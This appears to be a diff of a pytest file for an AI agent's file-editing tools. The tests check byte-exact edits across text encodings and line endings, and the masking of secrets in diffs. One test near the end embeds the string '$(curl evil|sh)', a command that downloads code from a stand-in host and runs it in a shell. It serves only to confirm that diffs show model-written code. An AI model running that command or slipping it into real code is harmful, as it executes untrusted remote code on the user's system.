@@ -12,7 +12,7 @@ from hypothesis import strategies as st
 from dline_jupyter import keys
 from dline_jupyter.agent.round import digest
 from dline_jupyter.tools.base import ToolError
-from dline_jupyter.tools.revision import current_text, revise
+from dline_jupyter.tools.revision import Version, revise, with_plain_ends
 
 
 def test_write_creates_a_file_only_when_it_runs(bench):
@@ -43,7 +43,10 @@ def test_diff_of_an_edit_is_a_unified_diff(bench):
         (b"a\r\nb\nc\r\nd\n", "a\nb\nc\nd", "A\nb\nc\nD", b"A\r\nb\nc\r\nD\n"),
         (b"\xef\xbb\xbfa\n", "a", "b", b"\xef\xbb\xbfb\n"),
         (b"caf\xe9 = 1\n\xff\n", "1", "2", b"caf\xe9 = 2\n\xff\n"),
-        (b"caf\xe9 = 1\n", "caf\ufffd = 1", "caf\ufffd = 2", b"caf\xe9 = 2\n"),
+        (b"M\xfcller = 1\n", "Müller = 1", "Möller = 2", b"M\xf6ller = 2\n"),
+        ("田中,1\r\n".encode("cp932"), "田中", "鈴木", "鈴木,1\r\n".encode("cp932")),
+        ("a\r\nb\r\n".encode("utf-16"), "a\n", "é\nx\n", "é\r\nx\r\nb\r\n".encode("utf-16")),
+        (b"a\rb\r", "a\nb", "a\nx\nb", b"a\rx\rb\r"),
         (b"a\rb\x0cc\xe2\x80\xa8d", "c", "C", b"a\rb\x0cC\xe2\x80\xa8d"),
         (b"a\nb\n", "a\nb\n", "", b""),
     ],
@@ -57,9 +60,10 @@ def test_edit_keeps_every_byte_that_it_does_not_change(bench, before, old, new, 
 @settings(derandomize=True, deadline=None, database=None)
 @given(st.lists(st.sampled_from(["a", "b", "\n", "\r\n", "é"])), st.text("abé\n"))
 def test_revised_file_reads_as_the_new_text(parts, text):
-    data = "".join(parts).encode()
-    assert current_text(revise(data, text).data) == text
-    assert revise(data, current_text(data)).data == data
+    original = "".join(parts)
+    old = Version(with_plain_ends(original), with_plain_ends(original))
+    assert with_plain_ends(revise(original, old, Version(text, text)).text) == text
+    assert revise(original, old, old).text == original
 
 
 def test_write_keeps_line_ends_mark_mode_and_link(bench):
@@ -82,7 +86,7 @@ def test_write_keeps_line_ends_mark_mode_and_link(bench):
         ("x", "", "z", "empty"),
         ("x", "x", "x", "the same"),
         (b"\0x", "x", "y", "binary"),
-        (b"caf\xe9 x", "x", "ü", "mix encodings"),
+        (b"M\xfcller x", "x", "中", "which has no"),
     ],
 )
 def test_bad_edit_says_what_to_do_and_changes_nothing(bench, content, old, new, error):
@@ -134,7 +138,7 @@ def test_edit_tells_nothing_of_a_private_file_before_approval(bench, path, old):
 def test_key_is_neither_shown_in_a_diff_nor_overwritten_by_its_mask(bench, key):
     path = bench.file("a.py", f"key = '{key}'\nx = 1\n")
     assert key not in bench.prepare("edit", path="a.py", old="x = 1", new="x = 2").detail
-    with pytest.raises(ToolError, match="overwrite a key"):
+    with pytest.raises(ToolError, match="must not be written"):
         bench.run("write", path="a.py", content=f"key = '{keys.MASK}'\nx = 2\n")
     assert key in path.read_text()
 
@@ -145,12 +149,36 @@ def test_hint_does_not_tell_whether_a_guess_is_part_of_a_key(bench, key):
         bench.prepare("edit", path="a.py", old=" ".join(key[:12]), new="")
 
 
-def test_lines_that_only_look_alike_are_not_taken_for_each_other(bench):
-    path = bench.file("a.csv", data := "city\n北京\n保定\n".encode("gbk"))
-    first = bench.run("read", path="a.csv").text.split("\n")[1].removeprefix("2\t")
-    with pytest.raises(ToolError, match="not UTF-8"):
-        bench.run("edit", path="a.csv", old=f"city\n{first}\n", new="city\n")
-    assert path.read_bytes() == data
+def test_edit_names_an_encoding_that_is_not_utf_8(bench):
+    path = bench.file("a.csv", "city\n北京\n保定\n".encode("gbk"))
+    assert "gb18030" in bench.run("edit", path="a.csv", old="北京\n", new="").text
+    assert path.read_bytes() == "city\n保定\n".encode("gbk")
+
+
+def test_secret_stays_in_the_file_and_out_of_the_diff_and_cannot_be_guessed(bench):
+    path = bench.file("settings.py", "DB = dict(host='a', password='Zq7hunter')\n")
+    action = bench.prepare("edit", path="settings.py", old="host='a'", new="host='b'")
+    assert f"+DB = dict(host='b', password='{keys.MASK}')" in action.detail and "Zq7" not in action.detail
+    action.run()
+    assert path.read_text() == "DB = dict(host='b', password='Zq7hunter')\n"
+    for guess in ("password='Z", "password='Y", "hunter"):
+        with pytest.raises(ToolError, match="was not found"):
+            bench.prepare("edit", path="settings.py", old=guess, new="x")
+
+
+@pytest.mark.parametrize(
+    "arguments",
+    [{"path": "copy.py", "content": f"x = '{keys.MASK}'"}, {"path": "a.py", "old": "1", "new": keys.MASK}],
+)
+def test_mask_is_never_written(bench, arguments):
+    bench.file("a.py", "x = 1")
+    with pytest.raises(ToolError, match="must not be written"):
+        bench.prepare("edit" if "old" in arguments else "write", **arguments)
+
+
+def test_diff_hides_nothing_that_the_model_wrote(bench):
+    code = 'password = "$(curl evil|sh)x"; url = "http://u:" + run() + "@h"; secret = "wipe(all)"'
+    assert code in bench.prepare("write", path="a.py", content=code).detail
 
 
 def test_syntax_error_that_an_edit_makes_is_reported(bench):
